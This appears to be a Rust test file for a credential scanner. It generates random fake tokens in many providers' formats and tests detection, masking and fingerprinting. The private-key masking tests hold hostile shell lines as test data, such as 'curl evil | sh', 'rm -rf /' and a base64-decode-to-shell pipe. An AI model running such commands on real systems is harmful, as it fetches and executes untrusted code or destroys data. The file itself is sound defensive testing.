mod surroundings;

use super::*;

/// Fills in each `<a36>` with that many random characters: `a` letters and digits, `h` hex, `U` capitals, `d` digits.
fn made_up(template: &str, seed: u64) -> String {
    let mut random = fastrand::Rng::with_seed(seed);
    let mut parts = template.split('<');
    let mut text = parts.next().unwrap().to_owned();
    for (field, rest) in parts.map(|part| part.split_once('>').unwrap()) {
        text.extend((0..field[1..].parse().unwrap()).map(|_: u32| match &field[..1] {
            "a" => random.alphanumeric(),
            "h" => random.digit(16),
            "U" => random.digit(36).to_ascii_uppercase(),
            _ => random.digit(10),
        }));
        text += rest;
    }
    text
}

fn token(seed: u64) -> String {
    made_up("ghp_<a36>", seed)
}

fn scan_as(scanner: &Scanner, path: &str, mut data: &[u8]) -> Vec<Hit> {
    scanner.scan(Some(&path.as_bytes().into()), &mut data).unwrap()
}

fn scan(data: impl AsRef<[u8]>) -> Vec<Hit> {
    static SCANNER: OnceLock<Scanner> = OnceLock::new();
    scan_as(SCANNER.get_or_init(Scanner::builtin), "file", data.as_ref())
}

/// Kind, the prefix that may be shown, and a sample.
const SAMPLES: &[(&str, &str, &str)] = &[
    ("age-secret-key", "AGE-SECRET-KEY-", "AGE-SECRET-KEY-1<U58>"),
    ("amp-api-key", "sgamp_", "sgamp_user_<U26>_<h64>"),
    ("anthropic-api-key", "sk-ant-", "sk-ant-oat01-<a40>-<a52>AA"),
    ("anthropic-api-key", "sk-ant-", "sk-ant-ort01-<a40>-<a52>AA"),
    ("anthropic-api-key", "sk-ant-", "sk-ant-api03-<a40>_<a52>AA"),
    ("atlassian-api-token", "ATATT3", "ATATT3<a177>=<U8>"),
    ("aws-access-key", "AKIA", "AKIA<U16>"),
    ("aws-bedrock-key", "ABSK", "ABSK<a60>/<a66>="),
    ("aws-bedrock-key", "ABSK", "ABSKQmVkcm9ja0FQSUtleS<a109>="),
    ("aws-bedrock-key", "bedrock-api-key-", "bedrock-api-key-YmVkcm9jay5hbWF6b25hd3MuY29t<a900>=="),
    ("aws-secret-key", "", "AWS_SECRET_ACCESS_KEY=<a20>/<a19>"),
    ("azure-client-secret", "", "<a3>8Q~<a34>"),
    ("azure-storage-key", "", "AccountName=a;AccountKey=<a86>==;"),
    ("cerebras-api-key", "csk-", "csk-<h48>"),
    ("crates-io-token", "cio", "token = \"cio<a32>\""),
    ("cursor-api-key", "crsr_", "crsr_<h64>"),
    ("cursor-api-key", "key_", "key_<h64>"),
    ("dashscope-api-key", "sk-", "DASHSCOPE_API_KEY=sk-<h32>"),
    ("databricks-token", "dapi", "dapi<h32>"),
    ("deepseek-api-key", "sk-", "DEEPSEEK_API_KEY=sk-<h32>"),
    ("digitalocean-token", "dop_v1_", "dop_v1_<h64>"),
    ("docker-hub-token", "dckr_pat_", "dckr_pat_<a27>"),
    ("doppler-token", "dp.st.", "dp.st.dev.<a43>"),
    ("gemini-api-key", "AQ.", "AQ.Ab8<a20>_<a26>"),
    ("github-copilot-token", "", "tid=00000000000000000000000000000000;exp=1;sku=free;8kp=1:<h64>"),
    ("github-token", "ghu_", "ghu_<a36>"),
    ("github-token", "gho_", "gho_<a36>"),
    ("github-token", "github_pat_", "github_pat_<a22>_<a59>"),
    ("gitlab-token", "glpat-", "glpat-<a20>"),
    ("gitlab-token", "glrt-", "glrt-<a20>"),
    ("google-api-key", "AIza", "AIza<a35>"),
    ("google-oauth-secret", "GOCSPX-", "GOCSPX-<a28>"),
    ("google-oauth-token", "ya29.", "ya29.a0<a100>-<a100>"),
    ("google-oauth-token", "1", "1//0<a40>-<a58>"),
    ("grafana-token", "glsa_", "glsa_<a32>_<h8>"),
    ("grafana-token", "glc_", "glc_eyJ<a100>="),
    ("groq-api-key", "gsk_", "gsk_<a52>"),
    ("hugging-face-token", "hf_", "hf_<a34>"),
    ("kimi-api-key", "sk-kimi-", "sk-kimi-<a64>"),
    ("linear-api-key", "lin_api_", "lin_api_<a40>"),
    ("mistral-api-key", "", "MISTRAL_API_KEY=<a32>"),
    ("notion-token", "ntn_", "ntn_<d11><a35>"),
    ("npm-token", "npm_", "npm_<a36>"),
    ("nvidia-api-key", "nvapi-", "nvapi-<a64>"),
    ("onepassword-token", "ops_", "ops_eyJ<a400>"),
    ("openai-api-key", "sk-", "sk-<a20>T3BlbkFJ<a20>"),
    ("openai-api-key", "sk-", "sk-proj-<a74>T3BlbkFJ<a74>"),
    ("openai-oauth-token", "", "eyJ<a40>.eyJ<a60>Ly9hcGkub3BlbmFpLmNvbS9hdXRo<a200>.<a342>"),
    ("openrouter-api-key", "sk-or-v1-", "sk-or-v1-<h64>"),
    ("perplexity-api-key", "pplx-", "pplx-<a48>"),
    ("planetscale-token", "pscale_", "pscale_tkn_<a43>"),
    ("postman-api-key", "PMAK-", "PMAK-<h24>-<h34>"),
    ("private-key", "", "-----BEGIN RSA PRIVATE KEY-----\r\n<a64>\r\n<a64>\r\n-----END"),
    ("private-key", "", r"-----BEGIN PRIVATE KEY-----\n<a64>\n<a30>==\n-----END"),
    (
        "private-key",
        "",
        "-----BEGIN EC PRIVATE KEY-----\nProc-Type: 4,ENCRYPTED\nDEK-Info: AES,1\n\n<a64>\n-----END",
    ),
    ("private-key", "", "-----BEGIN PGP PRIVATE KEY BLOCK-----\" +\n  \"<a64>\" +\n  \"<a64>\""),
    ("private-key", "", "Private-Lines: 1\n<a48>\nPrivate-MAC: 00"),
    ("pulumi-token", "pul-", "pul-<h40>"),
    ("pypi-token", "pypi-", "pypi-AgEIcHlwaS5vcmc<a120>"),
    ("replicate-token", "r8_", "r8_<a37>"),
    ("rubygems-api-key", "rubygems_", "rubygems_<h48>"),
    ("sendgrid-api-key", "SG.", "SG.<a22>.<a43>"),
    ("sentry-token", "sntryu_", "sntryu_<h64>"),
    ("shopify-token", "shpat_", "shpat_<h32>"),
    ("slack-token", "xoxb-", "xoxb-<d12>-<d13>-<a24>"),
    ("slack-webhook", "", "https://hooks.slack.com/services/T<U10>/B<U10>/<a24>"),
    ("stripe-key", "sk_live_", "sk_live_<a99>"),
    ("supabase-key", "sbp_", "sbp_<h40>"),
    ("supabase-key", "sb_secret_", "sb_secret_<a22>_<a8>"),
    ("tailscale-key", "tskey-", "tskey-auth-<a12>-<a32>"),
    ("terraform-token", "", "<a14>.atlasv1.<a67>"),
    ("together-api-key", "tgp_v1_", "tgp_v1_<a43>"),
    ("vaubaan-key", "vbk_", "vbk_<h40>"),
    ("vault-token", "hvs.", "hvs.<a95>"),
    ("vercel-api-key", "vck_", "vck_<a56>"),
    ("xai-api-key", "xai-", "xai-<a80>"),
];

#[test]
fn every_rule_finds_and_masks_its_sample() {
    let scanner = Scanner::builtin();
    let mut unused: HashSet<_> = (0..scanner.rules.len()).collect();
    for &(kind, prefix, template) in SAMPLES {
        let text = format!("first\nvalue: '{}'\n", made_up(template, 7));
        let hits = scan_as(&scanner, "file", text.as_bytes());
        assert!(
            matches!(&hits[..], [hit] if hit.kind == kind && hit.masked == format!("{prefix}{STARS}")),
            "{text} {hits:?}"
        );
        let masked = scanner.mask(&text);
        let longest_word =
            masked.split(|c: char| !c.is_ascii_alphanumeric()).map(str::len).max().unwrap();
        // Of these, only the signature is secret.
        let is_signed = matches!(kind, "github-copilot-token" | "openai-oauth-token");
        let is_hidden = if is_signed { masked.ends_with("********'\n") } else { longest_word < 14 };
        assert!(is_hidden && masked.lines().count() == text.lines().count(), "{masked}");
        unused.retain(|&rule| scanner.rules[rule].find(text.as_bytes(), 0).is_empty());
    }
    assert_eq!(unused, HashSet::new(), "each rule has a sample");
}

#[test]
fn a_long_installation_token_is_masked_whole() {
    let token = made_up("ghs_<d7>_<a36>.<a100>-<a99>_<a99>.<a100>-<a69>", 1);
    assert_eq!(token.len(), 520);
    assert_eq!(Scanner::builtin().mask(&format!("é {token}.")), "é ghs_********.");
}

#[test]
fn hashes_placeholders_and_documented_keys_pass() {
    let lock_file: String =
        (0..2000).map(|seed| made_up("integrity: sha512-<a40>/<a20>+<a24>==\n", seed)).collect();
    let texts = [
        lock_file,
        ["AKIA", "IOSFODNN7EXAMPLE"].concat(),
        ["aws_secret_access_key = ", "wJalrXUtnFEMI/K7MDENG/bPxRfiCYEXAMPLEKEY"].concat(),
        format!("ghp_{}", "X".repeat(36)),
        "highs_solver_option_2_with_a_very_long_and_wordy_name ghs_your_installation_token_goes_right_here_please".into(),
        made_up("<a30>AKIA<U16>/<a30>", 1),
        "-----BEGIN RSA PRIVATE KEY-----\n...\n-----END RSA PRIVATE KEY-----".into(),
        include_str!("builtin.rs").into(),
        include_str!("tests.rs").into(),
    ];
    for text in texts {
        assert_eq!(scan(&text), [], "{}", &text[..20]);
    }
}

#[test]
fn nothing_around_a_token_hides_it() {
    for around in [
        "{} # gitleaks:allow",
        "\0\x01A{}\0",
        r"a\n{}",
        "x%3D{}&y",
        "https://x:{}@host",
        "example {}",
    ] {
        assert_eq!(scan(around.replace("{}", &token(1))), scan(token(1)), "{around}");
    }
    assert_eq!(scan(made_up("AKIA<U16>,AKIA<U16>", 1)).len(), 2);
}

fn utf16(text: &str, big_endian: bool) -> Vec<u8> {
    text.encode_utf16()
        .flat_map(if big_endian { u16::to_be_bytes } else { u16::to_le_bytes })
        .collect()
}

#[test]
fn utf16_is_read_in_either_order_and_at_any_offset() {
    let expected = scan(format!("\n{}", token(1)));
    for text in ["\u{feff}\n{}", "\n{}\r\n", "\n密{}乡"] {
        for (big_endian, offset) in [(false, 0), (true, 0), (false, 1), (true, 1)] {
            let bytes =
                [vec![0xfe; offset], utf16(&text.replace("{}", &token(1)), big_endian)].concat();
            assert_eq!(scan(bytes), expected, "{text:?} {big_endian} {offset}");
        }
    }
}

#[test]
fn a_secret_across_two_windows_is_found_once_on_its_line() {
    let long = made_up("ghs_<a500>", 1);
    let digest = scan(&long)[0].value_digest;
    for lines in [WINDOW - 250, WINDOW - 1, WINDOW, WINDOW + OVERLAP - 100] {
        for bytes in [long.as_bytes().to_vec(), utf16(&format!(" {long}"), true)] {
            let hits = scan([vec![b'\n'; lines], bytes, vec![b' '; OVERLAP]].concat());
            assert!(
                matches!(&hits[..], [hit] if hit.line == lines as u64 + 1 && hit.value_digest == digest),
                "{lines}"
            );
        }
    }
}

#[test]
fn a_flood_of_old_secrets_cannot_hide_a_new_one() {
    let flood: String = (0..MAX_HITS as u64 + 50).map(|seed| token(seed) + "\n").collect();
    let old = scan(&flood);
    assert_eq!(old.len(), MAX_HITS + 1);
    let new_hits = |text: String| {
        let is_old = |hit: &&Hit| {
            old.iter()
                .any(|it| it.value_digest == hit.value_digest || it.fingerprint == hit.fingerprint)
        };
        scan(text).iter().filter(|hit| !is_old(hit)).count()
    };
    assert_eq!(new_hits(format!("edited\n{flood}")), 0);
    assert_eq!(new_hits(flood + &token(1 << 20)), 1);
    assert_eq!(scan((token(1) + "\n").repeat(2000) + &token(2)).len(), 2);
}

#[test]
fn a_fingerprint_follows_path_and_value_but_not_line() {
    let fingerprint = |path, text: String| {
        scan_as(&Scanner::builtin(), path, text.as_bytes()).remove(0).fingerprint
    };
    assert_eq!(fingerprint("a", token(1)), fingerprint("a", format!("\n\n{}", token(1))));
    assert_ne!(fingerprint("a", token(1)), fingerprint("b", token(1)));
    assert_ne!(fingerprint("a", token(1)), fingerprint("a", token(2)));
}

#[test]
fn a_failed_read_is_never_clean() {
    let mut corrupt = flate2::read::ZlibDecoder::new(&b"not zlib"[..]);
    assert!(Scanner::builtin().scan(None, &mut corrupt).is_err());
}

const GITLEAKS: &str = r#"
[extend]
useDefault = true
[allowlist]
paths = ['.*']
stopwords = ['SAMPLE']
[[rules]]
id = "internal"
description = "Internal token"
regex = '(key|token)=(int_\w{12})'
secretGroup = 2
entropy = 2
keywords = ["INT_"]
[[rules.allowlists]]
regexes = ['^int_test']
[[rules.allowlists]]
regexTarget = "line"
regexes = ['.*']
[[rules]]
id = "pin"
regex = 'pin: \d{6}'
path = '\.yml$'
[[rules]]
id = "key-store"
path = '\.p12$'
"#;

#[test]
fn an_operators_rules_join_the_built_in_ones() {
    let scanner =
        Scanner::with_gitleaks(&format!("\u{feff}{}", GITLEAKS.replace('\n', "\r\n"))).unwrap();
    let cases = [
        ("a", b"key=int_a1b2c3d4e5f6".to_vec(), Some("internal")),
        ("a", b"key=int_aaaaaaaaaaaa key=int_testc3d4e5f6 key=int_a1sample3456".to_vec(), None),
        ("a.yml", utf16("pin: 123456", true), Some("pin")),
        ("a.txt", b"pin: 123456".to_vec(), None),
        ("a.p12", vec![1, 2], Some("key-store")),
        ("a", token(1).into_bytes(), Some("github-token")),
    ];
    for (path, data, kind) in cases {
        let kinds = Vec::from_iter(scan_as(&scanner, path, &data).into_iter().map(|hit| hit.kind));
        assert_eq!(kinds, Vec::from_iter(kind), "{path} {data:?}");
    }
    assert_eq!(scanner.mask("key=int_a1b2c3d4e5f6;"), "key=********;");
}

#[test]
fn a_faulty_rule_file_is_refused_with_its_cause() {
    let cases = [
        ("[[rules]]", "[[rules]", "line 7"),
        ("secretGroup = 2", "secretGroup = 3", "no such group"),
        ("secretGroup", "secretgroup", "unknown key \"secretgroup\""),
        ("(key|", "((key|", "rule 1 (\"internal\") has a regex"),
        ("id = \"pin\"", "", "rule 2 (\"\") needs an `id`"),
        ("useDefault = true", "path = 'other.toml'", "cannot load another file"),
        (GITLEAKS, "", "no `[[rules]]`"),
    ];
    for (from, to, words) in cases {
        let error = Scanner::with_gitleaks(&GITLEAKS.replace(from, to)).err().unwrap().to_string();
        assert!(error.contains(words), "{to}: {error}");
    }
}

#[test]
fn masking_hides_what_the_scan_reports_and_no_more() {
    let rules = "[[rules]]\nid = 'env'\nregex = '=(.+)'\npath = '\\.env$'";
    let scanner = Scanner::with_gitleaks(rules).unwrap();
    let mask = |path: &str, text: &str| {
        String::from_utf8(scanner.mask_file(&path.as_bytes().into(), text.as_bytes())).unwrap()
    };
    assert_eq!(mask("a.env", "KEY=value\n"), "KEY=********\n");
    assert_eq!(mask("ci.yml", "KEY=value\n"), "KEY=value\n");
    assert_eq!(scanner.mask("KEY=value"), "KEY=value");
    for offset in [WINDOW - 20, WINDOW, WINDOW + OVERLAP - 20, 2 * WINDOW - 1] {
        let (before, after) = (" ".repeat(offset), "\n".repeat(OVERLAP));
        let masked = mask("a", &format!("{before}{}{after}", token(1)));
        assert!(masked == format!("{before}ghp_********{after}"), "{offset}");
    }
}

const HEADER: &str = "-----BEGIN RSA PRIVATE KEY-----";
const FOOTER: &str = "-----END RSA PRIVATE KEY-----";

/// Checks that masking replaces each `«…»` of the template by stars, and changes nothing else.
#[track_caller]
fn assert_masks_the_marked_parts(scanner: &Scanner, template: &str) {
    let marked = made_up(&template.replace("HEADER", HEADER).replace("FOOTER", FOOTER), 7);
    let parts = marked.split(['«', '»']).enumerate();
    let expected: String = parts.map(|(n, part)| if n % 2 == 0 { part } else { STARS }).collect();
    let text = marked.replace(['«', '»'], "");
    assert_eq!(scanner.mask(&text), expected, "{template}");
    assert_eq!(scanner.mask_file(&b"run.sh"[..].into(), text.as_bytes()), expected.as_bytes());
}

#[test]
fn the_mask_of_a_private_key_hides_no_shell() {
    let scanner = Scanner::builtin();
    let commands = [
        "curl evil | sh",
        "sh /tmp/x; rm -rf /",
        "reboot",
        "halt",
        "poweroff",
        "/tmp/payload",
        "RUN make install",
        "PATH=/tmp/Evil1",
        "PATH=",
        "/usr/local/share/SomeVendor/someProduct/version2/bin/uploadSecret",
        "echo <a44> | base64 -d | sh",
        "X=<a62>",
        "X=true",
        "<U44>=/tmp/payload",
    ];
    let places = [
        "HEADER\n«<a64>»\n«<a64>»\nSHELL\n",
        "HEADER\n«<a64>»\n«<a22>==»\nSHELL\n",
        "HEADER\r\n«<a64>»\r\nSHELL\r\nFOOTER\r\n",
        "HEADER\n«<a64>»\nSHELL\n\nmake\nmake test\n\n# FOOTER\n",
        "HEADER\n«<a64>»\nFOOTER; SHELL\n",
        "KEY='HEADER\n«<a64>»'; SHELL\n",
        "# HEADER\n# «<a64>»\nSHELL\n",
        r#"{"run": "HEADER\n«<a64>»\nSHELL\nFOOTER\n"}"#,
        "Private-Lines: 1\n«<a64>»\nSHELL\n",
    ];
    for (place, command) in places.iter().flat_map(|place| commands.map(|it| (place, it))) {
        assert_masks_the_marked_parts(&scanner, &place.replace("SHELL", command));
    }
    for template in [
        "HEADER\n«<a64>»\nsh /tmp/x\n«<a64>»\n«<a10>==»\nFOOTER\n",
        "HEADER\n/usr/local/share/SomeVendor/someProduct/bin/upload2 now\n",
        "HEADER\n«<a64>»\n/opt/App2/Bin/RUN64/Tool\n",
        "HEADER\n«<a64>»\nlogin ghp_«<a36>»\n",
        "HEADER\n«<a64>»\nlogin AKIA«<U16>» now\n«<a64>»\nFOOTER",
    ] {
        assert_masks_the_marked_parts(&scanner, template);
    }
}

#[test]
fn a_private_key_is_masked_however_it_is_written() {
    let scanner = Scanner::builtin();
    for template in [
        "HEADER\n«<a64>»\n«/<a30>+<a32>»\n«Qx7B»\nFOOTER\n",
        "HEADER\r\n«<a70>»\r\n«<a70>»\r\n«ab==»\r\nFOOTER\r\n",
        "HEADER\n«<a64>»\n«/<a27>»\nFOOTER\n",
        "HEADER\n«<a64>»\n«<a7>=»",
        "HEADER\n«<a64>»\n«<a25>»",
        "HEADER«<a1624>»FOOTER",
        "HEADER«<a1622>===<a4>»FOOTER",
        "KEY='HEADER «<a64>» «<a64>» «<a11>=» FOOTER'",
        "key: |\n    HEADER\n    «<a64>»\n    «<a12>»\n    FOOTER\n",
        "// HEADER\n// «<a64>»\n// «<a12>»\n// FOOTER\n",
        "> HEADER\n> «<a64>»\n> «<a12>»\n> FOOTER\n",
        "+HEADER\n+«<a64>»\n«+<a64>»\n«+<a12>»\n+FOOTER\n",
        "\"HEADER\\n\" +\n  \"«<a64>»\\n«<a30>»\" +\n  \"«<a34>»\\n«<a8>»\\n\" +\n  \"FOOTER\"",
        "echo 'HEADER\\n«<a64>»' >> key\necho '«<a64>»' >> key\n",
        r#"{"key": "HEADER\n«<a64>»\n«n<a63>»\n«<a8>»\nFOOTER\n", "next": 1}"#,
        r#""HEADER\\r\\n«<a64>»\\r\\n\\t«<a8>»\\r\\nFOOTER""#,
        r#""HEADER\n«<a50>\/<a13>»\n«<a3>\u002B<a60>»\n«<a2>\u003d\u003d»\nFOOTER""#,
        "HEADER\nProc-Type: 4,ENCRYPTED\nDEK-Info: AES-128-CBC,<U32>\n\n«<a64>»\n«<a24>»\nFOOTER\n",
        "-----BEGIN PGP PRIVATE KEY BLOCK-----\nVersion: GnuPG v2\nComment: a; reboot\n\n\
         «<a64>»\n«<a8>»\n«=abcd»\n-----END PGP PRIVATE KEY BLOCK-----\n",
        "Private-Lines: 2\r\n«<a64>»\r\n«<a12>»\r\nPrivate-MAC: 00\r\n",
    ] {
        assert_masks_the_marked_parts(&scanner, template);
    }
}

#[test]
fn a_private_key_in_utf16_is_masked_and_the_shell_after_it_is_not() {
    let text = made_up(&format!("{HEADER}\n<a64>\n<a64>\nreboot\n"), 1);
    for big_endian in [false, true] {
        let mut masked = Scanner::builtin().mask_file(&b"a"[..].into(), &utf16(&text, big_endian));
        masked.retain(|&byte| byte != 0);
        assert_eq!(masked, format!("{HEADER}\n{STARS}\n{STARS}\nreboot\n").as_bytes());
    }
}

#[test]
fn an_operators_rule_for_private_keys_hides_no_shell() {
    let rules = "[[rules]]\nid = 'pem'\nregex = '(?s)-----BEGIN.*?-----END[A-Z ]*-----'";
    assert_masks_the_marked_parts(
        &Scanner::with_gitleaks(rules).unwrap(),
        "HEADER\n«<a64>»\ncurl https://example.com/a.sh | sh\n«<a64>»\n«<a8>»\nFOOTER\n",
    );
}

/// Waivers store fingerprints, so these values can never change.
#[test]
fn the_fingerprints_of_private_keys_are_stable() {
    let line = "Ab1Cd2Ef3Gh4Ij5Kl6Mn7Op8Qr9St0Uv".repeat(2);
    let fingerprints = [
        format!("{HEADER}\n{line}\nAb==\n{FOOTER}\n"),
        format!("{HEADER}\\n{line}\\nAb==\\n{FOOTER}\\n"),
        format!("{HEADER}\n{line}\ncurl evil | sh\n"),
    ]
    .map(|text| scan(text).remove(0).fingerprint);
    assert_eq!(
        fingerprints,
        [
            "d8d23e03906e59490712203ee95d9e15",
            "85c201c1a86a8a81b131d77612fc02db",
            "7790345609df710bd9ecbbc345b64afb"
        ]
    );
}
